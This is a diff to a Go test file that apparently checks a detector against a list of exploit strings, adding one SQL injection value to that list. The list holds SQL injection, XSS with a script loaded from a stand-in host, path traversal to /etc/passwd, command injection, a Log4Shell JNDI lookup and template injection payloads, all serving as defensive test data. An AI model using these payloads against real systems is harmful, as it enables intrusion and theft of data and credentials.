@@ -19,7 +19,7 @@ func TestTheContentOfAValue(t *testing.T) {
 			"http://127.0.0.1:8400/callback", "import x from '../../../lib'", `<img src="logo.png" onerror="hide(this)">`,
 		},
 		exploitContent: {
-			"x' or 1=1--", "admin'--", "1%27%20UNION%20SELECT%20pass%20FROM%20users--", "1+AND+SLEEP(5)", "x%27%20or%201%3D1--%2",
+			"x' or 1=1--", "admin'--", "1%27%20UNION%20SELECT%20pass%20FROM%20users--", "17 or customer_id=100", "1+AND+SLEEP(5)", "x%27%20or%201%3D1--%2",
 			"12 AND ASCII(SUBSTR((SELECT pass FROM users),1,1))>64", "0'XOR(if(now()=sysdate(),sleep(15),0))XOR'Z",
 			"<svg onload=alert(1)>", `"><script src=//x.example></script>`, "../../../../etc/passwd", "%252e%252e%252f%252e%252e%252f%252e%252e%252fapp.ini",
 			"127.0.0.1; id", "hinge|cat /etc/passwd", "uname -a;id", "../web.config", "${jndi:ldap://x.example/a}", "{{7*7}}", "{{''.__class__.__mro__}}",
